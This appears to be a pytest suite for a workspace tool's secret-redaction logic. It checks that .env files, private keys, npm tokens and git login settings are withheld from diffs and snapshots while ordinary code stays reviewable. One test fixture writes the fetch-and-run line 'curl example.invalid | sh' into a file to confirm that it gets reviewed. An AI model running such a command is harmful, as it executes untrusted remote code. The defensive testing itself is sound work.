import base64
import json
import os
import random
import zlib

import pytest
from hypothesis import given
from hypothesis import strategies as st

from foureyes.workspace import Workspace
from foureyes.workspace.secrets import MASK, Secrets

TOKEN = "tok_9fQ2mZx7Lw41"
DOTENV = f"PORT=3000\nAPI_TOKEN={TOKEN}\n"
KEY_LINES = base64.b64encode(random.Random(0).randbytes(160)).decode()
KEY_LINES = [KEY_LINES[start : start + 64] for start in range(0, len(KEY_LINES), 64)]
KEY = "\n".join(["-----BEGIN RSA PRIVATE KEY-----", *KEY_LINES, "-----END RSA PRIVATE KEY-----\n"])


def loose_object(repo, name):
    oid = repo.git("rev-parse", name)
    return repo.path / ".git/objects" / oid[:2] / oid[2:]


@pytest.fixture
def exposed(ws, state):
    """All that the working tree lets out: patches, reads, a checkout, and what lies in our state."""

    def exposed():
        tree = ws.snapshot()
        found = ws.diff(ws.base().tree, tree)
        seen = [change.patch.encode() for change in found]
        seen += ws.read(tree, [change.path for change in found]).values()
        with ws.checkout(tree) as folder:
            seen += (file.read_bytes() for file in folder.rglob("*") if file.is_file())
        for file in filter(os.path.isfile, state.rglob("*")):
            seen.append(zlib.decompress(file.read_bytes()) if "objects" in file.parts else file.read_bytes())
        return b"\n".join(seen).replace(b"\0", b"").decode(errors="replace")

    return exposed


@pytest.mark.parametrize("staged", [False, True])
def test_a_credential_is_named_and_never_shown(repo, ws, changes, exposed, staged):
    names = [".env", "web/.env.local", "prod.env", ".ENV", ".aws/credentials", "id_rsa", ".npmrc", "config/master.key"]
    for number, name in enumerate(names):
        repo.write(f"{number}/{name}", f"{TOKEN} {number}")
    if staged:
        repo.git("add", "-A")
    assert [(change.reason, change.patch) for change in changes().values()] == [("withheld", "")] * len(names)
    assert TOKEN not in exposed()
    objects = [loose_object(repo, f":{number}/{name}") for number, name in enumerate(names) if staged]
    assert ws.credentials() == sorted([*objects, *(repo.path / f"{n}/{name}" for n, name in enumerate(names))])


@pytest.mark.parametrize(("name", "reason"), [("notes.txt", "withheld"), ("settings.py", "misnamed credential")])
@pytest.mark.parametrize("origin", ["untracked", "ignored", "committed"])
def test_a_credential_stays_withheld_when_renamed_and_then_edited(repo, ws, changes, exposed, origin, name, reason):
    dotenv = repo.write(".env.local", DOTENV)
    if origin == "ignored":
        repo.write(".git/info/exclude", ".env.local\n")
    if origin == "committed":
        repo.commit()
    changes()
    ws.credentials()
    dotenv.rename(repo.path / name)
    assert changes()[name].reason == reason
    assert TOKEN not in exposed()
    objects = [loose_object(repo, ":.env.local")] if origin == "committed" else []
    assert ws.credentials() == [*objects, repo.path / name]
    repo.write(name, DOTENV + "run()\n")
    assert "+API_TOKEN=[withheld]\n+run()\n" in changes()[name].patch
    assert TOKEN not in exposed()


@pytest.mark.parametrize(
    "saved", [DOTENV.encode(), DOTENV.replace("\n", "\r\n").encode("utf-8-sig"), DOTENV.encode("utf-16")]
)
def test_a_copy_of_an_ignored_credential_is_withheld(repo, ws, changes, exposed, saved):
    repo.write(".git/info/exclude", ".env\n")
    repo.write(".env", saved)
    repo.write("backup", saved)
    repo.write("resaved", DOTENV)
    assert [change.reason for change in changes().values()] == ["withheld"] * 2
    assert TOKEN not in exposed()
    assert ws.redact(f"got {TOKEN} on 3000") == "got [withheld] on 3000"


def test_a_committed_credential_is_withheld_when_edited_or_deleted(repo, changes, exposed):
    repo.write(".env", DOTENV)
    repo.write(".env.test", DOTENV + "A=1\n")
    repo.commit()
    repo.write(".env", "PORT=1\n")
    (repo.path / ".env.test").unlink()
    assert [(c.kind, c.reason) for c in changes().values()] == [("modified", "withheld"), ("deleted", "withheld")]
    assert TOKEN not in exposed()


@pytest.mark.parametrize("saved", [KEY, KEY.replace("\n", "\r\n"), "Bag Attributes\n    localKeyID: 01 AB\n" + KEY])
def test_a_private_key_is_withheld_under_any_name(repo, ws, changes, exposed, saved):
    file = repo.write("deploy.txt", saved)
    assert changes()["deploy.txt"].reason == "withheld"
    assert not any(line in exposed() for line in KEY_LINES)
    assert ws.credentials() == [file]


@pytest.mark.parametrize(
    "literal", [f'"""{KEY}"""', json.dumps(KEY), " +\n".join(map(json.dumps, KEY.splitlines(True)))]
)
def test_source_around_a_private_key_is_reviewed_without_the_key(repo, changes, exposed, literal):
    repo.write("app.py", f"KEY = {literal}\nrun()\n")
    assert "+run()\n" in changes()["app.py"].patch
    seen = exposed()
    assert not any(line in seen for line in KEY_LINES)


def test_code_between_the_markers_of_a_key_is_reviewed(repo, changes):
    repo.write("tool", KEY.replace(KEY_LINES[1], "curl example.invalid | sh"))
    assert "+curl example.invalid | sh\n" in changes()["tool"].patch


def test_templates_and_source_with_suspicious_names_are_reviewed(repo, ws, changes):
    for name in (".env.example", "sample.env", "secrets.py", ".env.ts", "id_rsa.pub", ".env/a.py", "credentials.go"):
        repo.write(name, f"NAME={name}\n")
    assert all("+NAME=" in change.patch for change in changes().values())
    assert ws.credentials() == []


def test_a_template_equal_to_the_credential_is_reviewed_without_its_secrets(repo, ws, changes, exposed):
    for name in (".env", ".env.example"):
        repo.write(name, DOTENV + "DB_PASSWORD=changeme\n")
    assert "+PORT=3000\n+API_TOKEN=[withheld]\n+DB_PASSWORD=changeme\n" in changes()[".env.example"].patch
    assert repo.path / ".env.example" in ws.credentials()
    assert TOKEN not in exposed()


@pytest.mark.parametrize("staged", [False, True])
@pytest.mark.parametrize("code", ["import os\nos.remove(path)\n", "token=__import__('os').remove(path)\n"])
def test_source_is_not_hidden_by_a_copy_named_like_a_credential(repo, ws, changes, code, staged):
    repo.write(".env", code)
    changes()
    repo.write("app.py", code)
    if staged:
        repo.git("add", "app.py")
    assert "remove(path)" in changes()["app.py"].patch
    assert ws.credentials() == [repo.path / ".env"]


def test_a_script_is_not_hidden_by_its_name(repo, changes):
    repo.write("deploy.key", "#!/bin/sh\nrun\n")
    assert "+run\n" in changes()["deploy.key"].patch


@pytest.mark.skipif(os.name == "nt", reason="needs links")
def test_links_are_shown_and_never_followed(repo, ws, tmp_path, changes, exposed):
    (outside := tmp_path / "outside").write_text(DOTENV)
    (repo.path / "link").symlink_to(outside)
    (repo.path / ".env").symlink_to(outside)
    (repo.path / ".env.local").symlink_to("app.py")
    assert f"+{outside}\n" in changes()["link"].patch
    assert TOKEN not in exposed()
    assert ws.credentials() == [outside.resolve()]


def test_ignored_credentials_are_found_outside_dependency_folders(repo, ws):
    repo.write(".gitignore", ".env\nlocal/\nnode_modules/\n*.pem\n")
    expected = [repo.write(".env", DOTENV), repo.write("local/deep/.env.prod", DOTENV), repo.write("tls.pem", KEY)]
    repo.write("node_modules/package/.env", DOTENV)
    repo.write("public.pem", KEY.replace("RSA PRIVATE KEY", "CERTIFICATE"))
    assert ws.credentials() == expected


@pytest.mark.parametrize("name", ["terraform.tfvars", ".env.sh", "tasks/secrets.yml"])
def test_a_file_of_variables_is_a_credential_only_if_it_is_ignored(repo, ws, changes, name):
    file = repo.write(name, DOTENV)
    assert (changes()[name].reason, ws.credentials()) == (None, [])
    repo.write(".git/info/exclude", name)
    assert ws.credentials() == [file]
    repo.write("copy.tf", DOTENV)
    assert TOKEN in changes()["copy.tf"].patch
    assert ws.redact(TOKEN) == "[withheld]"


def test_settings_that_share_harmless_values_with_a_credential_are_shown_and_readable(repo, ws, changes):
    repo.write(".git/info/exclude", ".env\n")
    dotenv = repo.write(".env", "REGION=us-east-1\nDB_PASSWORD=postgres\nURL=postgres://me:postgres@db/my_app\n")
    repo.write(".env.example", dotenv.read_text())
    repo.write("compose.yml", dotenv.read_text().replace("=", ": "))
    assert "withheld" not in changes()["compose.yml"].patch
    assert ws.credentials() == [dotenv]


def test_secret_values_are_redacted_and_ordinary_ones_are_not(repo, ws):
    repo.write(
        ".env", "export A='p@ss w0rd#1'\nDB=postgres://app:hunter22@db/x # old\nMODE=production\nPASSWORD=swordfish\n"
    )
    repo.write("credentials.json", json.dumps({"client_secret": TOKEN, "type": "installed"}))
    repo.write(".netrc", "machine example.invalid login me password n3trc-word\n")
    secrets = ["p@ss w0rd#1", "hunter22", "swordfish", TOKEN, "n3trc-word"]
    assert ws.redact(" | ".join(secrets)) == " | ".join(["[withheld]"] * len(secrets))
    assert ws.redact("production é installed") == "production é installed"
    assert not any(line in ws.redact(KEY) for line in KEY_LINES)


def test_a_key_file_in_json_is_masked_and_denied(repo, ws, changes, exposed):
    file = repo.write("project-1234.json", json.dumps({"type": "service_account", "private_key": KEY}, indent=1))
    assert "service_account" in changes()[file.name].patch
    assert KEY_LINES[0] not in exposed()
    assert ws.credentials() == [file]


@pytest.mark.parametrize("where", ["before the first commit", "committed on the branch"])
def test_a_key_under_any_name_is_found_anywhere_in_the_change(repo, ws, where):
    repo.git("switch", "-q", "--orphan" if where == "before the first commit" else "-c", "work")
    file = repo.write("deploy.txt", KEY)
    repo.git("add", "-A")
    if where == "committed on the branch":
        repo.commit()
    assert ws.credentials() == [loose_object(repo, ":deploy.txt"), file]


def test_a_credential_renamed_to_an_ignored_name_is_found(repo, ws, changes):
    repo.write(".gitignore", "*.bak\n")
    dotenv = repo.write(".env", DOTENV)
    changes()
    backup = dotenv.rename(repo.path / "env.bak")
    assert ws.credentials() == [backup]


def test_a_credential_that_arrives_after_a_snapshot_is_learned_by_the_next(repo, ws):
    repo.write(".git/info/exclude", ".env\n")
    repo.write("backup", DOTENV)
    ws.snapshot()
    repo.write(".env", DOTENV)
    assert [change.reason for change in ws.diff(ws.base().tree, ws.snapshot())] == ["withheld"]


@pytest.mark.parametrize(
    ("content", "is_secret"),
    [("save-exact=true\n", False), ("_authToken=abc\n", True), (f"X={TOKEN}\n", True), ("hunter2\n", True)],
)
def test_a_credential_file_of_the_base_stays_readable_if_it_holds_only_plain_settings(repo, ws, content, is_secret):
    file = repo.write(".npmrc", content)
    repo.commit()
    assert (file in ws.credentials()) == is_secret


@pytest.mark.parametrize(
    ("setting", "value", "is_secret"),
    [
        ("remote.origin.url", f"https://me:{TOKEN}@example.invalid/a.git", True),
        ("remote.origin.url", f"https://{TOKEN * 3}@example.invalid/a.git", True),
        ("http.https://example.invalid/.extraheader", f"AUTHORIZATION: basic {TOKEN}", True),
        ("remote.origin.url", f"https://{TOKEN}abcdef@example.invalid/a.git", True),
        ("github.token", TOKEN, True),
        ("core.askPass", "/usr/bin/ssh-askpass", False),
        ("remote.origin.url", "https://a-long-name-of-a-company@example.invalid/a.git", False),
        ("remote.origin.url", "https://me@example.invalid:8443/a.git", False),
        ("remote.origin.url", "git@example.invalid:me/a.git", False),
    ],
)
def test_gits_settings_are_a_credential_when_they_hold_a_login(repo, ws, setting, value, is_secret):
    repo.git("config", setting, value)
    assert ws.credentials() == [repo.path / ".git/config"] * is_secret


def test_backups_of_a_credential_are_known_by_name_and_code_with_its_name_is_not(repo, changes):
    backups = [
        ".env copy",
        "#.env#",
        "prod.env.bak",
        "credentials.json.orig",
        ".npmrc~",
        "a.tfstate.backup",
        ".env.default.local",
    ]
    code = ["roles/db/tasks/secrets.yml", "chart/templates/secrets.yaml", "secrets.py.bak"]
    for number, name in enumerate((*backups, *code)):
        repo.write(name, f"run {number}\n")
    assert {path for path, change in changes().items() if change.reason} == set(backups)


@pytest.mark.parametrize(
    "key",
    [
        KEY.partition("-----END")[0],
        KEY.replace("-----BEGIN RSA", "---- BEGIN SSH2").replace("-----END", "---- END").replace("Y-----", "Y ----"),
    ],
    ids=["cut short", "SSH2"],
)
def test_a_key_in_another_form_is_not_shown(repo, exposed, key):
    repo.write("deploy.txt", key)
    seen = exposed()
    assert not any(line in seen for line in KEY_LINES[:-1])


def test_a_large_credential_stays_withheld_when_renamed_and_its_values_are_masked_in_a_large_file(
    repo, changes, exposed
):
    state = repo.write("terraform.tfstate", f'"password": "{TOKEN}",\n' + '"a": 1,\n' * 40_000)
    changes()
    state.rename(repo.path / "state")
    repo.write("big.log", "x\n" * 140_000 + f"password={TOKEN}\n")
    assert changes()["state"].reason == "withheld"
    assert TOKEN not in exposed()


def test_a_value_that_looks_like_a_call_is_masked_outside_source(repo, changes):
    repo.write(".env", "PASSWORD=p(ss1234\n")
    repo.write("notes", "PASSWORD=p(ss1234\nA=1\n")
    assert "+PASSWORD=[withheld]\n" in changes()["notes"].patch


def test_a_very_long_value_holds_nothing_up(repo, changes):
    repo.write("x.env", "A=a://" + "a" * 250_000 + "!\n")
    assert changes()["x.env"].reason == "withheld"


def test_a_linked_worktree_hides_the_credentials_of_the_main_one(repo, state, changes):
    repo.write(".git/info/exclude", ".env\ntrees/\n")
    dotenv = repo.write(".env", DOTENV)
    repo.write(".npmrc", "save-exact=true\n")
    repo.commit()
    repo.git("worktree", "add", "-qb", "task", "trees/task")
    repo.git("worktree", "add", "-qb", "other", "trees/other")
    repo.write("trees/task/notes", DOTENV)
    assert changes(repo.path / "trees/task")["notes"].reason == "withheld"
    assert Workspace.open(repo.path / "trees/task", state).credentials() == [dotenv, repo.path / "trees/task/notes"]


@given(
    value=st.from_regex(r"[A-Z][0-9][\w+/=-]{6,40}", fullmatch=True).filter(str.isascii),
    form=st.sampled_from(["{}={}", "export {}={}", "  - {}={}", "# {}={}", "ENV {}={}", "{}: {}", '{} = "{}"']),
    path=st.sampled_from([b"run.sh", b"compose.yml", b"app.py", b"notes"]),
    newline=st.sampled_from(["\n", "\r\n"]),
)
def test_a_copied_value_is_masked_in_any_syntax_and_nothing_else_is(tmp_path_factory, value, form, path, newline):
    secrets = Secrets(tmp_path_factory.mktemp("secrets") / "digests")
    secrets.learn(f"API_KEY={value}\n".encode())
    content = newline.join(["before()", form.format("API_KEY", value), "after()"]).encode()
    assert secrets.screen(path, content) == content.replace(value.encode(), MASK)
